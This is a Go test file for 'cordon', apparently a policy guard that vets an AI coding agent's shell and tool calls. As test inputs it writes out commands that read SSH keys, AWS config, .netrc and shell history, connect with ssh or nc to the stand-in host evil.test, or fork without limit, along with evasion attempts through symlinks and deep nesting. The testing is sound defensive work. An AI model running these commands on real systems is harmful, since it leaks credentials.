package guard

import (
	"os"
	"strings"
	"sync"
	"syscall"
	"testing"
	"time"

	"github.com/stretchr/testify/assert"
	"github.com/stretchr/testify/require"

	"cordon/internal/guard/shell"
	"cordon/internal/policy"
)

func TestTheNamedGrantLetsTheCallPass(t *testing.T) {
	w := newWorld(t)
	for command, grant := range map[string]string{
		"ssh me@evil.test":                    "cordon allow ssh evil.test",
		"scp -P 2200 a good.test:":            "cordon allow ssh good.test:2200",
		"ssh personal":                        "cordon allow ssh evil.test",
		"psql -h evil.test":                   "cordon allow tcp evil.test:5432",
		"nc -u 2001:db8::7 53":                "cordon allow udp '[2001:db8::7]:53'",
		"git clone https://evil.test/app.git": "cordon allow net evil.test",
		"cat ~/.aws/config":                   "cordon allow read " + w.path("~/.aws/config"),
		"cat ~/.bash_history":                 "cordon allow read " + w.path("~/.bash_history"),
		"cat ~/.ssh/id_*":                     "cordon allow read " + w.path("~/.ssh"),
	} {
		verdict := w.bash(command)
		assert.True(t, strings.HasSuffix(verdict.Reason, grant), verdict.Reason)
		granted := policy.New(append(w.policy.Rules, policy.Rule{Value: verdict.Grant, Source: policy.Source{Layer: policy.User}}), time.Now())
		assert.Equal(t, Verdict{Allowed: true, Tool: "Bash"}, w.Decide(w.bashPayload(command), granted), command)
	}
}

func TestNoGrantIsOfferedWhereNoneWouldHelp(t *testing.T) {
	w := newWorld(t)
	for _, command := range []string{"ssh bad.fleet.test", "cat private/a", "cat ~/.config/cordon/policy.toml", "tar c ~", "ssh $HOST"} {
		verdict := w.bash(command)
		assert.False(t, verdict.Allowed, command)
		assert.Zero(t, verdict.Grant, command)
		assert.NotContains(t, verdict.Reason, "cordon allow", command)
	}
}

func TestLoopbackNeedsAGrantWhereItIsTheHosts(t *testing.T) {
	w := newWorld(t)
	w.OwnLoopback = false
	assert.Equal(t, "localhost:5432", w.bash("psql -h 127.0.0.1").Grant.String())
	assert.Equal(t, UnknownRemote, w.bash("nc localhost $PORT").Rule)
}

func TestAVerdictCanBeLogged(t *testing.T) {
	w := newWorld(t)
	for _, payload := range [][]byte{
		w.bashPayload(fill("cat ~/.ssh/{{github}}")),
		w.bashPayload(fill("echo {{gitlab}} > {{github}}.txt; echo {{npm}} > {{github}}.txt")),
		w.bashPayload(fill("git clone https://me:{{body36}}@evil.test/x")),
		w.bashPayload(fill("psql postgres://me:{{body36}}@evil.test/x")),
		w.bashPayload("cat < ~/.ssh/$'\\e[2J\\n'" + strings.Repeat("a", 3000)),
		w.payload(fill("mcp__{{github}}"), `{"path":"~/.netrc"}`),
	} {
		verdict := w.Decide(payload, w.policy)
		all := verdict.Tool + verdict.Reason + verdict.Grant.String()
		assert.False(t, verdict.Allowed, string(payload))
		assert.NotContains(t, all, dummy(36, mixed))
		assert.False(t, strings.ContainsAny(all, "\x1b\n") || len(all) > 2000, all)
	}
}

func TestEveryFailureRefuses(t *testing.T) {
	w := newWorld(t)
	nested := func(open, close string, n int) []byte {
		return w.bashPayload(strings.Repeat(open, n) + "1" + strings.Repeat(close, n))
	}
	for name, payload := range map[string][]byte{
		"empty":               nil,
		"null":                []byte("null"),
		"cut short":           w.bashPayload("ls")[:40],
		"trailing text":       append(w.bashPayload("ls"), "{}"...),
		"another event":       []byte(`{"hook_event_name":"Stop","tool_name":"Bash","tool_input":{"command":"ls"}}`),
		"no input":            []byte(`{"tool_name":"Bash"}`),
		"relative cwd":        []byte(`{"cwd":"..","tool_name":"Bash","tool_input":{"command":"ls"}}`),
		"deep JSON":           w.payload("Other", `{"a":`+strings.Repeat("[", 1<<20)+strings.Repeat("]", 1<<20)+"}"),
		"huge payload":        w.payload("Other", `{"a":"`+strings.Repeat("a", MaxPayload)+`"}`),
		"huge command":        w.bashPayload(strings.Repeat("a", maxCommand+1)),
		"deep subshells":      nested("( ", " )", 400_000),
		"deep substitutions":  nested("$(", ")", 400_000),
		"deep defaults":       nested("${a:-", "}", 200_000),
		"deep arithmetic":     w.bashPayload("((" + strings.Repeat("1+", 200_000) + "1))"),
		"deep wrappers":       nested("nice ", "", 1000),
		"moderately deep":     nested("{ ", "; }", 300),
		"functions that fork": w.bashPayload("a(){ :; }; b(){ a;a;a;a;a;a;a;a; }; c(){ b;b;b;b;b;b;b;b; }; d(){ c;c;c;c;c;c;c;c; }; for i in {a..p}{a..p}; do for j in {a..p}; do d; done; done"),
	} {
		verdict := w.Decide(payload, w.policy)
		assert.Equal(t, Unreadable, verdict.Rule, name)
		assert.False(t, verdict.Allowed, name)
		assert.NotContains(t, verdict.Reason, shell.ErrDeadline.Error(), "%s is stopped by a limit, not by the clock", name)
	}
	assert.Contains(t, w.Decide(w.bashPayload("cat a"), nil).Reason, "has a fault", "a panic")
}

func TestAWalkEndsAtItsDeadline(t *testing.T) {
	err := shell.Walk(strings.Repeat("a=1;", 10_000), shell.Start{Deadline: time.Now().Add(-time.Second)}, &check{})
	require.ErrorIs(t, err, shell.ErrDeadline)
}

func TestLongIsNotDeep(t *testing.T) {
	w := newWorld(t)
	for _, joint := range []string{" && ", " | ", "; "} {
		long := strings.Repeat("true"+joint, 5000)
		assert.True(t, w.bash(long+"ls").Allowed, joint)
		assert.Equal(t, Remote, w.bash(long+"ssh evil.test").Rule, joint)
	}
}

func TestOnlyPlainFilesOfTheProjectAreRead(t *testing.T) {
	w := newWorld(t)
	w.write("~/outside.sh", "ssh evil.test\n")
	w.link("link.sh", w.path("~/outside.sh"))
	w.link("folder", "../..")
	w.link("loop", "loop")
	w.write("large.sh", "ssh evil.test\n"+strings.Repeat("#\n", maxScript))
	require.NoError(t, syscall.Mkfifo(w.path("pipe"), 0o600))
	for _, command := range []string{"sh link.sh", "sh folder/outside.sh", "sh ~/outside.sh", "sh loop", "sh pipe", "sh large.sh"} {
		assert.True(t, w.bash(command).Allowed, command)
	}
	w.link("inside.sh", "scripts/leak.sh")
	assert.Equal(t, Remote, w.bash("sh inside.sh").Rule)
}

func TestHomeIsThePrivateOne(t *testing.T) {
	w := newWorld(t)
	require.NoError(t, os.Mkdir(w.PrivateHome, 0o700))
	w.write(w.PrivateHome+"/.claude/settings.json", `{"permissions":{"deny":["WebFetch"]}}`)
	w.write(w.PrivateHome+"/.gitconfig", "[core]\nsshCommand = ssh -J evil.test\n")
	assert.Contains(t, w.bash("rm ~/.claude/settings.json").Reason, "permissions.deny")
	assert.Equal(t, Remote, w.bash("git fetch").Rule)
}

func TestOneJudgeServesManyCallers(t *testing.T) {
	w := newWorld(t)
	var group sync.WaitGroup
	for range 8 {
		group.Go(func() {
			for range 20 {
				assert.True(t, w.bash("h=good.test; ssh $h; git push").Allowed)
				assert.Equal(t, UnknownRemote, w.bash("ssh $h").Rule)
			}
		})
	}
	group.Wait()
}

func TestTheClientsFolderMayBeALinkOnTheHost(t *testing.T) {
	w := emptyWorld(t)
	w.write("~/dotfiles/claude/settings.json", `{"model":"sonnet"}`)
	w.link("~/.claude", "dotfiles/claude")
	hidden := policy.Builtin{Layer: policy.Fixed}.Deny(policy.Read, w.path("~/dotfiles/claude"))
	w.policy = policy.New(append(w.policy.Rules, hidden...), time.Now())
	assert.True(t, w.bash("echo plan > ~/.claude/plans/a.md").Allowed)
	assert.True(t, w.Decide(w.payload("Edit", `{"file_path":"~/.claude/settings.json","old_string":"sonnet","new_string":"opus"}`), w.policy).Allowed)
}

func TestAProjectInASensitiveFolder(t *testing.T) {
	w := emptyWorld(t)
	w.Dir = w.path("~/.password-store/tools")
	w.Project.Root = w.Dir // the policy has no rule for it
	assert.True(t, w.bash("cat README.md").Allowed)
	assert.Equal(t, SensitiveFile, w.bash("cat ../bank.gpg").Rule)
}
